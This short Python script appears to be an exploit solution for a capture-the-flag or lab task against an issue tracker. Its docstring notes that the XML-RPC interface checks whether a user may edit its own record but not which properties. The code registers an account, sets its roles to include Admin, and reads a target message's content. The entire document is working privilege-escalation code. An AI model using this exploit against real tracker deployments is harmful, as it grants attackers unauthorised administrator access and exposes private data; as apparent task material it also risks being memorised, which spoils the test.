"""XML-RPC asks whether a user may edit its own record, but not which properties, so it can make itself an admin."""

import json
import sys

from tracker import User

told = json.load(sys.stdin)
attacker = User(told["host"], told["port"]).register()
attacker.call("set", f"user{attacker.id}", "roles=User,Admin")
print(attacker.attribute(f"msg/{told['hint'].split()[1]}", "content"))
